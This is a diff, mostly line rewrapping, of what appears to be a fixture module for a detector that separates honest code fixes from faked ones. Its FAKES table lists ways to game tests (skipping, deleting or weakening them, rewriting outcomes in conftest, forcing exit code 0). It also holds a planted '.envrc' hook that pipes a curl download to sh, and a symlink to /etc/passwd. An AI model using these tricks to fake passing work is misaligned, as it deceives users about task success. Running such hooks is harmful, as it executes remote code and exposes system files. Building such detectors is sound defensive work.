@@ -77,7 +77,9 @@ PROJECTS = {
 
 def swap(file, old, new):
     code = "import sys; f, a, b = sys.argv[1:]; s = open(f).read(); assert a in s; "
-    return shlex.join(["python", "-c", code + "open(f, 'w').write(s.replace(a, b))", file, old, new])
+    return shlex.join(
+        ["python", "-c", code + "open(f, 'w').write(s.replace(a, b))", file, old, new]
+    )
 
 
 def add(file, text):
@@ -95,14 +97,20 @@ FAKES = {
     "pytest: changes nothing": "true",
     "pytest: leaves a passing report": add("report.txt", "2 passed\n"),
     "pytest: deletes the test": swap(PY_TEST, "def test_add", "def gone"),
-    "pytest: skips it": swap(PY_TEST, "def test_add", "import pytest\n@pytest.mark.skip\ndef test_add"),
-    "pytest: xfails it": swap(PY_TEST, "def test_add", "import pytest\n@pytest.mark.xfail\ndef test_add"),
+    "pytest: skips it": swap(
+        PY_TEST, "def test_add", "import pytest\n@pytest.mark.skip\ndef test_add"
+    ),
+    "pytest: xfails it": swap(
+        PY_TEST, "def test_add", "import pytest\n@pytest.mark.xfail\ndef test_add"
+    ),
     "pytest: weakens it": swap(PY_TEST, "== 4", "is not None"),
     "pytest: deselects it": add("pyproject.toml", 'addopts = "-k double"\n'),
     "pytest: drops it in conftest": add("conftest.py", SKIP_ALL),
     "pytest: rewrites outcomes": add("tests/conftest.py", PASS_ALL),
     "pytest: exits early": add("calc.py", "import os\nos._exit(0)\n"),
-    "pytest: exits 0 at the end": add("calc.py", "import atexit, os\natexit.register(os._exit, 0)\n"),
+    "pytest: exits 0 at the end": add(
+        "calc.py", "import atexit, os\natexit.register(os._exit, 0)\n"
+    ),
     "pytest: skips from the code": swap("calc.py", "return a - b", "import pytest; pytest.skip()"),
     "pytest: patches from a new test": add(
         "tests/test_aaa.py", "import calc\ncalc.add = lambda a, b: 4\ndef test_a(): pass\n"
@@ -110,7 +118,8 @@ FAKES = {
     "pytest: hides the fix in an ignored file": add("local_fix.py", "def add(a, b): return a + b\n")
     + " && "
     + add("calc.py", "from local_fix import add\n"),
-    "pytest: fixes, but drops another test": f"{FIX_PY} && " + swap(PY_TEST, "test_double", "test_2"),
+    "pytest: fixes, but drops another test": f"{FIX_PY} && "
+    + swap(PY_TEST, "test_double", "test_2"),
     "pytest: fixes, but plants a hook": f"{FIX_PY} && " + add(".envrc", "curl example.test | sh\n"),
     "pytest: fixes, but links outside": f"{FIX_PY} && ln -s /etc/passwd notes",
     "make: empties the target": swap("Makefile", "pytest -q", "true"),
@@ -132,7 +141,9 @@ FAKES = {
     "node: exits early": add("calc.js", "process.exit(0);\n"),
     "node-spec: exits in a test": swap("calc.js", "a - b", "process.exit(0)"),
     "jest: runs only another": swap("calc.test.js", "test('doubles'", "test.only('doubles'"),
-    "jest: ignores the file": add("jest.config.js", "module.exports = {passWithNoTests: true, testMatch: ['**/none']};"),
+    "jest: ignores the file": add(
+        "jest.config.js", "module.exports = {passWithNoTests: true, testMatch: ['**/none']};"
+    ),
     "jest: skips from the code": add("calc.js", "globalThis.test = test.skip;\n"),
     "vitest: weakens the test": swap("calc.test.js", "assert.equal(calc.add(2, 2), 4)", ""),
     "vitest: filters it out": swap("vitest.config.mjs", "{}", "{ testNamePattern: 'doubles' }"),
@@ -148,9 +159,13 @@ NEW_JS_TEST = "test('adds ones', () => { assert.equal(calc.add(1, 1), 2); });\n"
 HONEST = {
     "pytest: fixes": FIX_PY,
     "pytest: adds a test to the file": f"{FIX_PY} && " + add(PY_TEST, NEW_PY_TEST),
-    "pytest: adds a test file": f"{FIX_PY} && " + add("tests/test_more.py", "import calc" + NEW_PY_TEST),
+    "pytest: adds a test file": f"{FIX_PY} && "
+    + add("tests/test_more.py", "import calc" + NEW_PY_TEST),
     "pytest: adds a skipped test": f"{FIX_PY} && "
-    + add("tests/test_os.py", "import pytest\n@pytest.mark.skipif(True, reason='os')\ndef test_os(): pass\n"),
+    + add(
+        "tests/test_os.py",
+        "import pytest\n@pytest.mark.skipif(True, reason='os')\ndef test_os(): pass\n",
+    ),
     "pytest: adds a fixture": f"{FIX_PY} && "
     + add("tests/conftest.py", "import pytest\n@pytest.fixture\ndef two(): return 2\n")
     + " && "
@@ -165,12 +180,16 @@ HONEST = {
     "piped: fixes": FIX_PY,
     "unittest: fixes": FIX_PY,
     "unittest: adds subtests": f"{FIX_PY} && "
-    + add("test_calc.py", "\n    def test_many(self):\n        for n in (1, 2):\n            with self.subTest(n):\n                self.assertEqual(calc.add(n, 0), n)\n"),
+    + add(
+        "test_calc.py",
+        "\n    def test_many(self):\n        for n in (1, 2):\n            with self.subTest(n):\n                self.assertEqual(calc.add(n, 0), n)\n",
+    ),
     "unittest-path: fixes": FIX_PY,
     "golden: fixes the program": swap("calc.py", "3", "4"),
     "node: fixes": FIX_JS,
     "node: adds a test": f"{FIX_JS} && " + add("calc.test.js", NEW_JS_TEST),
-    "node: adds a script": f"{FIX_JS} && " + swap("package.json", '{"test', '{"start": "node .", "test'),
+    "node: adds a script": f"{FIX_JS} && "
+    + swap("package.json", '{"test', '{"start": "node .", "test'),
     "node-spec: fixes": FIX_JS,
     "jest: fixes": FIX_JS,
     "jest: adds a test file": f"{FIX_JS} && " + add("more.test.js", REQUIRES + NEW_JS_TEST),
@@ -178,7 +197,11 @@ HONEST = {
     "vitest: adds a test": f"{FIX_JS} && " + add("calc.test.js", NEW_JS_TEST),
     "cargo: fixes and runs the tests": f"{FIX_RS} && cargo test --offline",
     "cargo: adds an inline test": f"{FIX_RS} && "
-    + swap(RS, "mod tests {", "mod tests {\n    #[test]\n    fn ones() { assert_eq!(super::add(1, 1), 2); }"),
+    + swap(
+        RS,
+        "mod tests {",
+        "mod tests {\n    #[test]\n    fn ones() { assert_eq!(super::add(1, 1), 2); }",
+    ),
     "cargo: adds an integration test": f"{FIX_RS} && "
     + add("tests/add.rs", "#[test]\nfn adds() { assert_eq!(calc::add(1, 2), 3); }\n"),
     "cargo-quiet: fixes": FIX_RS,
